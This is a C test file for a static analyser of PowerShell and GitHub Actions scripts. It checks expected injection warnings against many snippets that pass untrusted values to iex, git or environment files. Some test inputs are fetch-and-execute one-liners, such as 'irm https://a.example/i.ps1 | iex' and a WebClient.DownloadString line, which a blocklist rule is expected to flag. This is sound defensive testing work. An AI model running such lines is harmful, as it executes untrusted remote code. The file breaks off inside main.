// The PowerShell reader, seen through the rules.
#include "tests/support/workflows.h"

#define SCRIPT "s/x.ps1", "param([string]$Ref, [int]$Count, [ValidateSet('a')][string]$Kind)\n"
#define OPTION(at) "arg-injection/001 warning " at
#define CODE(at) "shell-injection/001 warning " at

TEST(every_way_to_run_something) {
  static const Case cases[] = {
      {"git log $ref", OPTION("$ref")},
      {"git log -- $Ref", ""},
      {"function g { git @args }; g log -- $Ref", OPTION("@args")},
      {"function g { git @args }; g log '--' $Ref", ""},
      {"$h = [Collections.Generic.Dictionary[string,string]]::new(); $h.Add('r', $Ref); git log "
       "$h.r",
       OPTION("$h.r")},
      {"iex ($Ref | sls '^(\\w+) (.+)$').Matches.Groups[2].Value", CODE("($Ref")},
      {"$c = gcm $Ref; if ($c -eq $null) { iex \"a $Ref\" }", CODE("$Ref\"")},
      {"$h = @{}; $h.Add('r', $Ref); git log $h.r", OPTION("$h.r")},
      {"if ($Ref -contains '-') { exit 1 }; git log $Ref", OPTION("$Ref")},
      {"git log \"--author=$Ref\" $Count $Kind", ""},
      {"& 'git' log \"$($Ref.Trim())\"", OPTION("$(")},
      {"$a = @('log'); $a += $Ref; git @a", OPTION("@a")},
      {"npm.cmd exec -c \"ls $Ref\"", CODE("$Ref")},
      {"./npm.cmd exec -c \"ls $Ref\"", ""},
      {"$Ref | Start-Job { iex $input }", CODE("$input")},
      {"& $Ref", "arg-injection/003 warning $Ref"},
      {"Invoke-Expression \"ls $Ref\"", CODE("$Ref")},
      {"\"ls $Ref\" | iex", CODE("iex")},
      {"iex 'ls $Ref'", ""},
      {"Start-Process git -ArgumentList 'log', $Ref -Wait", OPTION("$Ref")},
      {"Start-Process \"https://example.com/$Ref\"", ""},
      {"Start-Process \"$Ref.exe\"", "arg-injection/003 warning $Ref"},
      {"Write-Host $Ref; Get-Item -Path $Ref", ""},
  };
  assert_cases(SCRIPT, cases);
}

TEST(functions_pipelines_and_checks) {
  static const Case cases[] = {
      {"$h = \"$Ref\" | ? { $_ -match 'a' }\nif (-not $h) { git log $Ref }", OPTION("$Ref }")},
      {"1 | % { if ($Ref -notmatch '^\\w+$') { return } }\ngit log $Ref", OPTION("$Ref")},
      {"function Show-Log($Name) { git log $Name }\nShow-Log -Na $Ref", OPTION("$Name }")},
      {"function Get-Tool { if ($Count) { return 'echo' }; 'git' }\n& (Get-Tool) log $Ref",
       OPTION("$Ref")},
      {"$Ref -split ',' | ForEach-Object { git log $_ }", OPTION("$_")},
      {"$Ref|?{$_}|ForEach-Object{ git log $_ }", OPTION("$_ }")},
      {"if (Test-Path $Ref) { git log $Ref }", ""},
      {"1 | % { Set-Variable a $Ref }; git log $a", OPTION("$a")},
      {"function f { sv a $Ref -Scope Script }; f; git log $a", OPTION("$a")},
      {"function f($r) { $r.Value = $Ref }; $a = 1; f ([ref]$a); try { throw $a } catch { git log "
       "$_ }",
       OPTION("$_")},
      {"function f($r) { $r.Value = $Ref }; f ([ref]$a); if ($a -match '^\\d+$') { git log $a }",
       ""},
      {"try { throw @($Ref, 1) } catch { git log $_.Exception.Message }", OPTION("$_")},
      {"$l = @(@{ A = $Ref; B = 'b' }); git log $l.B $l.LongLength; git log $l.A", OPTION("$l.A")},
      {"$a = $(try { 1 } catch { }; $Ref | % { git log $_ })", OPTION("$_")},
      {"if ($Ref -notmatch '^\\w+$') { throw 'no' }\ngit log $Ref", ""},
      {"if (-not ($Ref -in 'a', 'b')) { exit 1 }\ngit log $Ref", ""},
      {"if ($Ref -like '-*') { Write-Host no }\ngit log $Ref", OPTION("$Ref")},
      {"if ($Ref -like '-*') { exit 1 }\ngit log $Ref", ""},
  };
  assert_cases(SCRIPT, cases);
}

TEST(what_the_grammar_lacks_is_respelled) {
  static const char *const scripts[] = {"$a = {}; b -Action {} -c @{}; try { d } catch {}",
                                        "[Environment+SpecialFolder]::Windows; $a[$b+$c]",
                                        "[string[][]]$a = @()",
                                        "$a.Where{ $_ }",
                                        "if ($a -cnotin $b -or $a -cin $c) { d }",
                                        "./a.ps1 --b=c $d/e",
                                        "# only a comment",
                                        ":rows foreach ($a in 1, 2) { continue rows }",
                                        "[Diagnostics.Suppress('a', Reason = 'b')]\n$a = 1",
                                        "$a = $b ?? $c; $d = $a ? 1 : 2",
                                        "$a = (Get-Item b)?.Name / 1MB",
                                        "$a = @{ b = if ($c) { 1 } else { 2 } }",
                                        "switch ($a) { 1 { b } default { c } }"};
  for (size_t i = 0; i < COUNT_OF(scripts); i++)
    assert_int_equal(check_files(&(Example){"s/x.ps1", scripts[i]}, 1).count, 0);
}

TEST(a_value_in_what_cannot_be_parsed_is_a_warning) {
  static const Case cases[] = {{"git log ]] $REF {", "syntax/001 warning param"}};
  assert_cases(SCRIPT, cases);
}

TEST(a_file_that_is_taken_in_gives_its_functions) {
  static const Example files[] = {
      {"s/a.ps1", ". \"$PSScriptRoot/b.ps1\"\nImport-Module $PSScriptRoot\\c.psm1\nShow-B "
                  "$args[0]; Show-C $args[0]\n"},
      {"s/b.ps1", "function Show-B($b) { git log $b }\n"},
      {"s/c.psm1", "function Show-C($c) { git log $c }\n"},
  };
  assert_files(files, COUNT_OF(files), OPTION("$b }") "\n" OPTION("$c }"));
}

TEST(a_step_writes_the_runners_files) {
  static const Case cases[] = {
      {"\"a=$env:B\" >> $env:GITHUB_ENV", "env-injection/001 error $env:GITHUB_ENV"},
      {"echo \"a=$env:B\" >>$env:GITHUB_ENV", "env-injection/001 error $env:GITHUB_ENV"},
      {"echo \"a=$env:B\">>\"$env:GITHUB_ENV\" 2>&1", "env-injection/001 error \"$env:GITHUB_ENV"},
      {"echo \"a=$env:B\" 2>>$env:GITHUB_ENV", ""},
      {"echo \"a=$env:B\" <# > #> $env:GITHUB_ENV", ""},
      {"$b = { param($t) $t.Length }; pwsh -NoProfile -Command $b -args $env:T", ""},
      {"pwsh -Command { param($t) iex $t } -args $env:T", "shell-injection/001 error $t }"},
      {"Add-Content -Path $env:GITHUB_PATH -Value $env:T", "env-injection/001 error Add"},
      {"echo \"x=$env:T\" | Out-File $env:GITHUB_OUTPUT -Append", SPLICE_ERROR},
      {"echo \"x=$($env:T.Length)\" >> $env:GITHUB_OUTPUT", ""},
  };
  assert_cases_between(
      WORKFLOW_PATH,
      STEPS_ON("issues") "  - id: a\n    shell: pwsh\n    env: {T: \"" TITLE "\", B: \"" BODY
                         "\"}\n    run: |\n      \"x=1\" >> $env:GITHUB_OUTPUT\n      ",
      "\n  - run: echo ${{ steps.a.outputs.x }}\n", cases, COUNT_OF(cases));
}

TEST(more_ways_to_run_and_to_check) {
  static const Case cases[] = {
      {"git log $Ref.Trim().Split('/')[0]", OPTION("$Ref.")},
      {"& 'C:\\Git\\git.exe' log $Ref", OPTION("$Ref")},
      {"& (Get-Command git).Source log $Ref", OPTION("$Ref")},
      {"cmd /c \"echo $Ref\"", "arg-injection/002 warning $Ref"},
      {"$ExecutionContext.InvokeCommand.ExpandString($Ref)", CODE("$Ref")},
      {"iex “ls $Ref”", CODE("$Ref")},
      {"Start-Process git –Arg \"log $Ref\"", OPTION("$Ref\"")},
      {"$p = New-Object Diagnostics.ProcessStartInfo 'git', \"log "
       "$Ref\"\n[Diagnostics.Process]::Start($p)",
       OPTION("[Diagnostics.Process]")},
      {"$Ref | ForEach-Object -Begin { } -Process { git log $_ }", OPTION("$_")},
      {"@($Ref).ForEach({ git log $_ })", OPTION("$_")},
      {"@($Ref).ForEach{git log $_}", OPTION("$_")},
      {"$a = @($Ref).where{ $_ -match '^\\w+$' }[0]; git log $a", ""},
      {"$a = @($Ref).where{ $_ }[0]; git log $a", OPTION("$a")},
      {"$a = $null; $a ?\?= $Ref; git log $a", OPTION("$a")},
      {"$a = @{Name = $Ref}; git log $a['NAME']", OPTION("$a[")},
      {"switch -Regex ($Ref) { '^\\w+$' { git log $Ref } }", ""},
      {"switch -Regex ($Ref) { '\\w+' { git log $Ref } }", OPTION("$Ref }")},
      {"if ([int]::TryParse($Ref, [ref]$Count)) { git log $Ref }", ""},
      {"irm https://a.example/i.ps1 | iex", "blocklist/001 warning iex"},
  };
  assert_cases(SCRIPT, cases);
}

TEST(a_script_binds_its_parameters) {
  static const Case calls[] = {
      {".\\s\\a.ps1 -Bra $env:title -Other main", "arg-injection/001 error $Branch"},
      {"./s/a.ps1 main $env:TITLE", "arg-injection/001 error $Other"},
      {"./s/a.ps1 -Force -Branch:main $env:TITLE", "arg-injection/001 error $Other"},
      {"$a = @{Other = $env:TITLE}; ./s/a.ps1 @a", "arg-injection/001 error $Other"},
      {"./s/a.ps1 -Word $env:TITLE", ""},
  };
  Arena *arena = arena_new();
  for (size_t i = 0; i < COUNT_OF(calls); i++) {
    const Example files[] = {
        {".github/workflows/a.yml",
         arena_format(arena,
                      "on: issues\njobs:\n  a:\n    runs-on: windows-latest\n    steps:\n"
                      "      - env: {TITLE: '${{ github.event.issue.title }}'}\n"
                      "        run: |\n          %s\n",
                      calls[i].text)},
        {"s/a.ps1", "using namespace System.IO\n[CmdletBinding()]\n"
                    "param([switch]$Force, $Branch, $Other, [ValidatePattern('^\\w+$')]$Word)\n"
                    "git log $Branch\ngit log $Other\ngit log $Word\n"}};
    assert_files(files, COUNT_OF(files), calls[i].expected);
  }
  arena_delete(arena);
}

TEST(an_error_ends_a_step_unless_it_is_told_not_to) {
  static const Case cases[] = {
      {"if ($env:B -notmatch '^\\w+$') { Write-Error no }", ""},
      {"if ($env:B -notmatch '^\\w+$') { Write-Error no -EA Continue }",
       "shell-injection/001 error $env:B"},
      {"$ErrorActionPreference = 'Continue'; if ($env:B -notmatch '^\\w+$') { Write-Error no }",
       "shell-injection/001 error $env:B"},
  };
  assert_cases_between(WORKFLOW_PATH,
                       STEPS_ON("issues") "  - shell: pwsh\n    env: {B: \"" BODY
                                          "\"}\n    run: |\n      ",
                       "; iex $env:B", cases, COUNT_OF(cases));
  static const Case script[] = {
      {"if ($Ref -notmatch '^\\w+$') { Write-Error no }; iex $Ref", CODE("$Ref")}};
  assert_cases(SCRIPT, script);
}

TEST(a_script_finds_its_own_folder) {
  static const char *const folders[] = {"$PSCommandPath", "-Parent $MyInvocation.MyCommand.Path",
                                        "-Path $MyInvocation.MyCommand.Definition -Parent"};
  for (size_t i = 0; i < COUNT_OF(folders); i++) {
    const Example files[] = {
        {"s/x.ps1",
         arena_format(test_arena(), "param($Ref)\n$d = Split-Path %s\n. \"$d/l.ps1\"\nShow $Ref\n",
                      folders[i])},
        {"s/l.ps1", "function Show($X) { git log $X }\n"}};
    assert_files(files, COUNT_OF(files), OPTION("$X }"));
  }
}

TEST(bound_parameters_are_handed_on) {
  static const Case cases[] = {
      {"function A($Ref) { git log $Ref }\nA @PSBoundParameters", OPTION("$Ref }")},
      {"function A($Kind) { git log $Kind }\nA @PSBoundParameters", ""},
      {"function A($X) { git log $X }\nfunction B($X) { A @PSBoundParameters }\nB $Ref",
       OPTION("$X }")},
      {"function A($X) { git log $X }\nfunction B($X) { A @PSBoundParameters }\nB a", ""},
      {"function B($X) { git log $PSBoundParameters['X'] }\nB $Ref", OPTION("$PSBound")},
  };
  assert_cases(SCRIPT, cases);
}

TEST(a_function_checks_its_parameters_and_lists_are_followed) {
  static const Case cases[] = {
      {"function F { param([ValidateSet('a')][string]$R) git clone $R }; F -R $Ref", ""},
      {"function F { param([ValidatePattern('^a+$')]$R) git clone $R }; F $Ref", ""},
      {"function F { param([string]$R) git clone $R }; F $Ref", "arg-injection/001 warning $R }"},
      {"$p = [Diagnostics.ProcessStartInfo]::new('git'); $p.ArgumentList.Add('clone'); "
       "$p.ArgumentList.Add($Ref); [Diagnostics.Process]::Start($p)",
       "arg-injection/001 warning $p)"},
      {"$l = [Collections.ArrayList]::new(); $l.Add('--url'); $l.Add($Ref); curl.exe $l.ToArray()",
       ""},
  };
  assert_cases(SCRIPT, cases);
}

TEST(words_and_members_are_taken_as_powershell_takes_them) {
  static const Case cases[] = {
      {"$p = gh pr view 1 --json number,title | ConvertFrom-Json; iex $p.title",
       "shell-injection/001 error $p.title"},
      {"$p = gh pr view 1 --json number,title | ConvertFrom-Json; iex $p.number", ""},
      {"$p = gh pr view 1 --json number,title | ConvertFrom-Json; iex ($p | select -Expand number)",
       ""},
      {"$p = gh pr view 1 --json number,title | ConvertFrom-Json; iex ($p | select -Expand title)",
       "shell-injection/001 error select"},
      {"iex \"& { $(irm https://example.com/i) } -A\"", "blocklist/001 warning iex"},
      {"iex \"ls $(irm https://example.com/i)\"", ""},
      {"$b = [scriptblock]::Create(\"ls $Ref\"); & $b", CODE("$Ref")},
      {"@{ A = $Ref }.GetEnumerator() | % { git log $_.Key }", ""},
      {"@{ A = $Ref }.GetEnumerator() | % { git log $_.Value }", OPTION("$_")},
      {"$s = [Text.StringBuilder]::new(); $s.Append('a').Append($Ref); git log $s.ToString()", ""},
      {"$s = [Text.StringBuilder]::new(); $s.Append($Ref).Append('a'); git log $s.ToString()",
       OPTION("$s.To")},
      {"git log a,$Ref", OPTION("$Ref")},
      {"git log ('a').Replace('a', $Ref)", OPTION("(")},
      {"iex (New-Object Net.WebClient).DownloadString('https://example.com/i')",
       "blocklist/001 warning iex"},
      {"$v = ($Ref | Select-String -Pattern 'v(\\d+)').Matches[0].Groups[1].Value; iex \"ls $v\"",
       ""},
      {"$v = ($Ref | Select-String 'v(\\d+).*').Matches[0].Value; iex \"ls $v\"", CODE("$v\"")},
      {"$v = ($Ref | Select-String 'v(\\d+)').Line; iex \"ls $v\"", CODE("$v\"")},
  };
  assert_cases(SCRIPT, cases);
}

TEST(a_path_is_joined_from_all_its_parts) {
  static const char *const parts[] = {"a b l.ps1", "a -AdditionalChildPath b, l.ps1", "a/b/l.ps1"};
  for (size_t i = 0; i < COUNT_OF(parts); i++) {
    const Example files[] = {
        {"s/x.ps1",
         arena_format(test_arena(), "param($Ref)\n. (Join-Path $PSScriptRoot %s)\nShow $Ref\n",
                      parts[i])},
        {"s/a/b/l.ps1", "function Show($X) { git log $X }\n"}};
    assert_files(files, COUNT_OF(files), OPTION("$X }"));
  }
}

TEST(a_called_script_in_utf16_is_an_error) {
  static const Example files[] = {{"s/x.ps1", ". $PSScriptRoot/l.ps1\n"}, {"s/l.ps1", "\xFF\xFE$"}};
  assert_files(files, COUNT_OF(files), "syntax/001 error \xFF");
}

#define POWERSHELL_X "s/x.ps1", "param($x)\n"

TEST(a_script_may_survive_an_error) {
  static const Case cases[] = {
      {"trap { continue }; try { throw $x } catch { iex \"ls $_\" }",
       "shell-injection/001 warning $_"},
      {"trap { continue }; try { if ($x -like '-*') { throw 'bad' }; git fetch $x } catch { }", ""},
      {"trap { continue }; function F { if ($x -like '-*') { throw 'bad' }; git fetch $x }; F", ""},
      {"function F { exit 1 }; trap { F }; if ($x -like '-*') { throw 'bad' }; git fetch $x", ""},
      {"trap { Write-Host $_; exit 1 }; if ($x -like '-*') { throw 'bad' }; git fetch $x", ""},
      {"$ErrorActionPreference='SilentlyContinue'; if ($x -like '-*') { throw 'bad' }; git fetch "
       "$x",
       "arg-injection/001 warning $x"},
      {"$o=$ErrorActionPreference; $ErrorActionPreference='SilentlyContinue'; "
       "$ErrorActionPreference=$o; if ($x -like '-*') { throw 'bad' }; git fetch $x",
       ""},
      {"$ErrorActionPreference='SilentlyContinue'; try { if ($x -like '-*') { throw 'bad' }; git "
       "fetch $x } catch { }",
       ""},
      {"$ErrorActionPreference='Stop'; if (!$env:A) { $ErrorActionPreference='SilentlyContinue' }; "
       "if ($x -like '-*') { throw 'bad' }; git fetch $x",
       "arg-injection/001 warning $x"},
      {"if (!$env:A) { $ErrorActionPreference='SilentlyContinue' }; if ($x -like '-*') { throw "
       "'bad' }; git fetch $x",
       "arg-injection/001 warning $x"},
      {"function Q { $ErrorActionPreference='SilentlyContinue' }; Q; if ($x -like '-*') { throw "
       "'bad' }; git fetch $x",
       ""},
      {"$n=[int]$x; git fetch $x", "arg-injection/001 warning $x"},
      {"$n=[int]$x; git fetch $n", ""},
      {"$ErrorActionPreference='Stop'; $n=[int]$x; git fetch $x", ""},
      {"$ErrorActionPreference=[System.Management.Automation.ActionPreference]::Stop; $n=[int]$x; "
       "git fetch $x",
       ""},
      {"try { $n=[int]$x } catch { exit 1 }; git fetch $x", ""},
      {"$x=[int]$x; git fetch $x", "arg-injection/001 warning $x"},
      {"$ErrorActionPreference='Stop'; $x=[int]$x; git fetch $x", ""},
  };
  assert_cases(POWERSHELL_X, cases);
}

TEST(what_is_true_and_what_is_null) {
  static const Case cases[] = {
      {"if ([regex]::Match($x,'^\\w+$')) { git fetch $x }", "arg-injection/001 warning $x"},
      {"if ([regex]::Match($x,'^\\w+$').Success) { git fetch $x }", ""},
      {"if ([regex]::IsMatch($x,'^\\w+$') -eq $false) { exit 1 }; git fetch $x", ""},
      {"if (($x -match '^\\w+$') -eq $false) { exit 1 }; git fetch $x", ""},
      {"if ([regex]::IsMatch($x,'^\\w+$','Multiline')) { git fetch $x.Split(\"`n\")[1] }",
       "arg-injection/001 warning $x.Split"},
      {"if ($true -eq $x) { git fetch $x }", "arg-injection/001 warning $x"},
      {"if (($x -match '^\\w+$') -eq $null) { exit 1 }; git fetch $x",
       "arg-injection/001 warning $x"},
      {"if ($x -notin 'true','false') { exit 1 }; git fetch $x", ""},
  };
  assert_cases(POWERSHELL_X, cases);
}

TEST(output_is_kept_and_selected) {
  static const Case cases[] = {
      {"Write-Output $x -OutVariable r | Out-Null; git fetch $r", "arg-injection/001 warning $r"},
      {"$r=@(); $x | Write-Output -ov +r | Out-Null; git fetch $r", "arg-injection/001 warning $r"},
      {"$x | ForEach-Object { $_ } -OutVariable r | Out-Null; git fetch $r",
       "arg-injection/001 warning $r"},
      {"$x | Tee-Object -Variable r | Out-Null; git fetch $r", "arg-injection/001 warning $r"},
      {"$r = $x | Tee-Object log.txt; git fetch $r", "arg-injection/001 warning $r"},
      {"$o=[pscustomobject]@{a=$x} | Select-Object @{n='r';e={$_.a}}; git fetch $o.r",
       "arg-injection/001 warning $o.r"},
      {"$o=[pscustomobject]@{a=$x} | Select-Object -Property a,@{n='r';e={$_.a}}; git fetch $o.r",
       "arg-injection/001 warning $o.r"},
      {"$o=[pscustomobject]@{a=$x;r='b'} | Select-Object a,r; git fetch $o.r", ""},
      {"$a='--',$x; git fetch ($a | Select-Object -Skip 1)", "arg-injection/001 warning Select"},
  };
  assert_cases(POWERSHELL_X, cases);
}

TEST(lists_and_builders_are_changed) {
  static const Case cases[] = {
      {"$a='fetch','--',$x; git ($a -ne '--')", "arg-injection/001 warning $a"},
      {"$a='fetch','--',$x; git ($a -ne '')", ""},
      {"$a=[Collections.ArrayList]@('fetch','--',$x); $a.RemoveAt(1); git @a",
       "arg-injection/001 warning @a"},
      {"$a=[Collections.Generic.List[string]]::new(); $a.Add('--'); $a.Clear(); $a.Add($x); git "
       "fetch @a",
       "arg-injection/001 warning @a"},
      {"$a=[Collections.Generic.List[string]]::new(5); $a.Add('fetch'); $a.Add('--'); "
       "$a.InsertRange(1,[string[]]@($x)); git @a",
       "arg-injection/001 warning @a"},
      {"$a='--',$x; [array]::Reverse($a); git fetch @a", "arg-injection/001 warning @a"},
      {"$s=[Text.StringBuilder]::new(); git fetch $s.AppendFormat('{0}', $x).ToString()",
       "arg-injection/001 warning {0"},
      {"$s=[Text.StringBuilder]::new('refs/'); git fetch $s.Append($x).ToString()", ""},
      {"$s=[Text.StringBuilder]::new(16); git fetch $s.Append($x).ToString()",
       "arg-injection/001 warning $s.Append"},
      {"$s=[Text.StringBuilder]::new(); git fetch $s.Insert(0,$x).ToString()",
       "arg-injection/001 warning $s.Insert"},
      {"$s=[Text.StringBuilder]::new('a'); git fetch $s.Clear().Append($x).ToString()",
       "arg-injection/001 warning $s.Clear"},
      {"$s=[Text.StringBuilder]::new('a'); git fetch $s.Append($x).Remove(0,1).ToString()",
       "arg-injection/001 warning $s.Append"},
      {"$h=@{r='a'}; $h.set_Item('r',$x); git fetch $h.r", "arg-injection/001 warning $h.r"},
  };
  assert_cases(POWERSHELL_X, cases);
}

TEST(an_attribute_may_let_a_value_through) {
  static const Case cases[] = {
      {"param($y, [ValidateSet('a')]$x = $y) git log $x", OPTION("$x")},
      {"param($y, [ValidateSet(1)][int]$x = $y) git log $x", ""},
      {"param([ValidatePattern('^\\w+$', Options = 'Multiline')]$x) iex $x", CODE("$x")},
      {"param([ValidatePattern('^\\w+$', ErrorMessage = 'No multiline text')]$x) iex $x", ""},
  };
  assert_cases("s/x.ps1", "", cases);
}

TEST(options_and_escapes_are_read_as_values) {
  static const Case cases[] = {
      {"$o='multiline'; if ([regex]::IsMatch($x,'^\\w+$',$o,$t)) { iex $x }",
       "shell-injection/001 warning $x"},
      {"if ([regex]::IsMatch($x,'^\\w+$',2)) { iex $x }", "shell-injection/001 warning $x"},
      {"$o=[Text.RegularExpressions.RegexOptions]::IgnoreCase -bor "
       "[Text.RegularExpressions.RegexOptions]::Multiline; if ([regex]::IsMatch($x,'^\\w+$',$o)) { "
       "iex $x }",
       "shell-injection/001 warning $x"},
      {"$o=[Text.RegularExpressions.RegexOptions]::IgnoreCase -bor "
       "[Text.RegularExpressions.RegexOptions]::Compiled; if ([regex]::IsMatch($x,'^\\w+$',$o)) { "
       "iex $x }",
       ""},
      {"$c=\"ls `$a\".Replace('$a', $x); iex $c", "shell-injection/001 warning $c"},
      {"$c='ls A'.Replace('a', $x, [StringComparison]::OrdinalIgnoreCase); iex $c",
       "shell-injection/001 warning $c"},
      {"$t=@{a=60*60}; $n=$t[$x]; if ($n -eq $null) { exit }; iex $x", ""},
  };
  assert_cases(POWERSHELL_X, cases);
}

TEST(matches_come_from_lines_and_compiled_patterns) {
  static const Case cases[] = {
      {"$r = $Ref | sls 'v(\\d+) (.*)'; iex \"ls $($r.Matches.Groups[1].Value)\"", ""},
      {"$r = $Ref | sls 'v(\\d+) (.*)'; iex $r.Matches.Groups[2].Value", CODE("$r.M")},
      {"$r = $Ref | sls 'v(\\d+)'; iex $r[1]", CODE("$r[1]")},
      {"$Ref | sls -AllMatches '#(\\d+)' | % { $_.Matches } | % { iex \"ls $($_.Groups[1])\" }",
       ""},
      {"$Ref | sls '#(\\d+)' | % { iex \"ls $_\" }", CODE("$_\"")},
      {"iex ($Ref | sls '^\\d+$' -NotMatch).Line", CODE("($Ref")},
      {"iex ($Ref | sls '^\\d+$', '.').Line", CODE("sls")},
      {"iex \"ls $([regex]::Match($Ref, '.*v(\\d+)').Captures.Groups[1])\"", ""},
      {"iex ([regex]::Match($Ref, '.*v(\\d+)').Captures.Value)", CODE("[regex]")},
      {"$p = [regex]::new('^\\d+$'); if ($p.IsMatch($Ref)) { iex \"ls $Ref\" }", ""},
      {"$p = [regex]::new('^\\d+$', 'Multiline'); if ($p.IsMatch($Ref)) { iex \"ls $Ref\" }",
       CODE("$Ref\"")},
      {"[regex]$p = '\\W'; iex \"ls $($p.Replace($Ref, '_'))\"", ""},
      {"$p = [regex]$Ref; iex \"ls $p\"", CODE("$p\"")},
      {"if ([regex]::IsMatch($Ref, '^a$', [RegexOptions]::Multiline -bor "
       "[RegexOptions]::Compiled)) { iex \"ls $Ref\" }",
       CODE("$Ref\"")},
      {"$p = [regex]'\\s'; iex $p.Replace($Ref, '_')", CODE("$p.Replace")},
  };
  assert_cases(SCRIPT, cases);
}

TEST(no_member_or_word_is_lost) {
  static const Case cases[] = {
      {"$h = @{}; $h.Add('Name', $Ref); iex $h.Name", CODE("$h.Name")},
      {"$h = @{}; $k = 'Name'; $h[$k] = $Ref; iex $h.Name", CODE("$h.Name")},
      {"$h = @{}; $k = 'Name'; $h.$k = $Ref; iex $h.Name", CODE("$h.Name")},
      {"$h = @{Name = $Ref}; $k = 'Name'; iex $h[$k]", CODE("$h[$k]")},
      {"$o = [pscustomobject]@{}; $o | Add-Member -NotePropertyName A -NotePropertyValue $Ref; iex "
       "$o.A",
       CODE("$o.A")},
      {"$c = Write-Output ls $Ref; iex \"$c\"", CODE("$c\"")},
      {"iex ([string]::Join(' ', 'ls', $Ref))", CODE("[string]")},
      {"$i = New-Object Diagnostics.ProcessStartInfo -Property @{FileName = 'git'; Arguments = "
       "\"log $Ref\"}\n[Diagnostics.Process]::Start($i)",
       OPTION("[Diagnostics.Process]::")},
  };
  assert_cases(SCRIPT, cases);
}

TEST(arguments_reach_their_parameters) {
  static const Case cases[] = {
      {"function f([Parameter(ValueFromRemainingArguments)]$r) { iex $r[1] }; f a $Ref",
       CODE("$r[1]")},
      {"function f([Parameter(ValueFromRemainingArguments)]$r) { iex $r[0] }; f a $Ref", ""},
      {"function f([Parameter(ValueFromRemainingArguments)]$r) { iex $r[1] }; f a, $Ref",
       CODE("$r[1]")},
      {"function f([Parameter(ValueFromRemainingArguments)]$r) { iex $r[1] }; f -r a, $Ref",
       CODE("$r[1]")},
      {"function f { param([Parameter(ValueFromRemainingArguments)]$r, [switch]$q) iex $r[1] }; f "
       "a $Ref",
       CODE("$r[1]")},
      {"& { function f{1; 2} }\n$e = $($a = f) 2>&1; iex $Ref", CODE("$Ref")},
      {"function f([switch]$q, $a) { iex $a }; f $Ref", CODE("$a }")},
      {"function f([ValidateSet('a')]$a) { iex $a }; f $Ref", ""},
  };
  assert_cases(SCRIPT, cases);
}

TEST(loops_classes_blocks_and_aliases) {
  static const Case cases[] = {
      {"$a = 'x'; do { iex $a; $a = $Ref } while ($Count--)", CODE("$a; $a")},
      {"do { $a = $Ref } until ($a -match '^\\d+$'); iex \"ls $a\"", ""},
      {"do { $a = $Ref } while ($a -match '^\\d+$'); iex \"ls $a\"", CODE("$a\"")},
      {"for ($a = $Ref; $Count; $Count--) { iex $a }", CODE("$a }")},
      {"for ($a = 'x'; $Count; $a = $Ref) { iex $a }", CODE("$a }")},
      {"for ($i = 0; $i -lt 2; $i++) { iex \"ls $i\" }", ""},
      {"class C { [string]$A; C($a) { $this.A = $a } [void] Run() { iex $this.A } "
       "}\n[C]::new($Ref).Run()",
       CODE("$this.A }")},
      {"class C { static [string] Same($a) { return $a } }\niex ([C]::Same($Ref))",
       CODE("[C]::Same")},
      {"class C { static [string] Same($a) { return 'x' } }\niex ([C]::Same($Ref))", ""},
      {"function f { begin { $a = $Ref } process { $b = $a } end { iex $b } }; 1 | f",
       CODE("$b }")},
      {"function f { process { iex $_ } }; $Ref | f", CODE("$_")},
      {"Set-Alias g git; g log $Ref", OPTION("$Ref")},
      {"Set-Alias -Value iex -Name Run; run $Ref", CODE("$Ref")},
      {"Set-Alias git Write-Host; git log $Ref", ""},
  };
  assert_cases(SCRIPT, cases);
}

#define WITH_X "s/x.ps1", "$x = $args[0]\n"

TEST(parameters_have_positions_aliases_and_scripts) {
  static const Case cases[] = {
      {"function F { param([Parameter(Position=1)]$a, [Parameter(Position=0)]$b) iex $b }\n"
       "F $x \"ls\"",
       CODE("$b ")},
      {"function F { param($a, [Parameter(Position=0)]$b) iex $b }\nF $x", CODE("$b ")},
      {"function F { param([Parameter(Position=1)]$a, [Parameter(Position=0)]$b) iex $a }\n"
       "F $x \"ls\"",
       ""},
      {"function F { param([Alias(\"z\")]$Command) iex $Command }; F -z $x", CODE("$Command ")},
      {"function F { param([ValidateScript({ $_ -match '^\\w+$' })]$a) iex \"ls $a\" }; F $x", ""},
      {"function F { param([ValidateScript({ $_ -match '\\w+' })]$a) iex \"ls $a\" }; F $x",
       CODE("$a\"")},
      {"function F { param([ValidateScript({ $_ -notmatch '^\\w+$' })]$a) iex \"ls $a\" }; F $x",
       CODE("$a\"")},
      {"function F { param([ValidateScript({ $_ -match '^\\w+$' -or $y })]$a) iex \"ls $a\" }; F "
       "$x",
       CODE("$a\"")},
  };
  assert_cases(WITH_X, cases);
}

TEST(a_flag_or_a_list_of_faults_is_a_check) {
  static const Case cases[] = {
      {"$ok = $true\nif ($x -notmatch '^\\w+$') { $ok = $false }\nif (-not $ok) { exit 1 }\n"
       "iex \"ls $x\"",
       ""},
      {"$errors = @()\nif ($x -notmatch '^\\w+$') { $errors += \"bad\" }\n"
       "if ($errors.Count -gt 0) { exit 1 }\niex \"ls $x\"",
       ""},
      {"$errors = @()\nif ($x -notmatch '^\\w+$') { $errors += \"bad\" }\n"
       "if ($errors) { exit 1 }\niex \"ls $x\"",
       ""},
      {"$errors = [Collections.Generic.List[string]]::new()\n"
       "if ($x -notmatch '^\\w+$') { $errors.Add(\"bad\") }\n"
       "if ($errors.Count -gt 0) { exit 1 }\niex \"ls $x\"",
       ""},
      {"trap { continue }\nif ($x -notmatch '^\\w+$') { throw \"bad\" }\niex \"ls $x\"",
       CODE("$x\"")},
      {"trap { Write-Host bad; exit 1 }\nif ($x -notmatch '^\\w+$') { throw \"bad\" }\n"
       "iex \"ls $x\"",
       ""},
  };
  assert_cases(WITH_X, cases);
}

TEST(values_are_followed_through_loops_and_cmdlets) {
  static const Case cases[] = {
      {"$a=$b=$c=$d=$e=$f=$g=\"x\"\n"
       "while (Test-It) { iex $g; $g=$f; $f=$e; $e=$d; $d=$c; $c=$b; $b=$a; $a=$x }",
       CODE("$g;")},
      {"Set-Item env:FOO $x; iex $env:FOO", CODE("$env:")},
      {"$l = \"ls\", $x | Sort-Object; iex $l[0]", CODE("$l[")},
      {"class A { [string] ToString() { return $script:x } }; $a = [A]::new(); iex \"ls $a\"",
       CODE("$a\"")},
      {"$t = if (a) { \"ls {0}\" } else { \"dir {0}\" }; iex ($t -f $x)", CODE("$t ")},
      {"$c = Get-Content c.json | ConvertFrom-Json; $c.Version = $x; iex \"git tag $($c.version)\"",
       CODE("$($c.")},
  };
  assert_cases(WITH_X, cases);
}

int main(void) {
  const struct CMUnitTest tests[] = {
      cmocka_unit_test(every_way_to_run_something),
      cmocka_unit_test(functions_pipelines_and_checks),
